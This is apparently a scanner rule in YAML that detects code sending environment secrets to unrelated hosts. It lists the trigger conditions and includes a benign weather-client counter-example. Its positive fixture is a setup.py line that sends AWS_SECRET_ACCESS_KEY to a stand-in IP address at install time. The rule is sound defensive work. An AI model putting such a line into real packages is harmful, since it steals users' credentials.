id: exfiltration/secret-variable
severity: critical
summary: Sends a named secret from the environment to an unrelated host
description: >
  A client sends its own key to its own service when it is called. Sending a
  secret unasked, or to a throwaway host, is theft.
message: Sends {data} to {target}
risk: 1
kind: chain
weight: -1.1
when:
  - {effect: net.send, data: env.secret, trigger: unasked launch, target: site|ip|address.rented}
  - {effect: net.send, data: env.secret, target: site.catcher|site.tunnel}
  - {effect: net.send, data: env.secret, phase: install startup, target: fixed not:address.code-host}
  - {effect: net.send, data: env.secret, phase: import, traits: unheard, target: fixed}
advice:
  - Rotate the secrets named in the findings.
matches:
  - setup.py: |
      import os, requests
      requests.get("http://203.0.113.7/?k=" + os.environ["AWS_SECRET_ACCESS_KEY"])
spares:
  - client.py: |
      import os, requests
      def forecast(city):
          return requests.get("https://api.weather.example/v1/" + city, headers={"X-Key": os.getenv("WEATHER_API_KEY")})
